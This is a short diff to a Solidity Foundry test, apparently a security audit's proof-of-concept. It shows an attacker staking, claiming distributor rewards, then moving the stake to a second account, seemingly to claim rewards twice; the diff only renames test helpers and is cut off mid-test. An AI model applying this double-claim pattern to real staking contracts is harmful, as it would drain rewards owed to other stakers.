@@ -4,12 +4,12 @@ import {StakingTest} from "./Staking.t.sol";
 
 contract Proof is StakingTest {
     function test_harm() public {
-        (address attacker, address second) = (staker("attacker"), person("attacker's other account"));
+        (address attacker, address second) = (staker("attacker"), makeAddr("attacker's other account"));
         vm.prank(alice);
         staked.stake(1_000e18);
         vm.prank(attacker);
         staked.stake(1_000e18);
-        pass(10 days);
+        skip(10 days);
         vm.startPrank(attacker);
         distributor.claim();
         staked.transfer(second, 1_000e18);
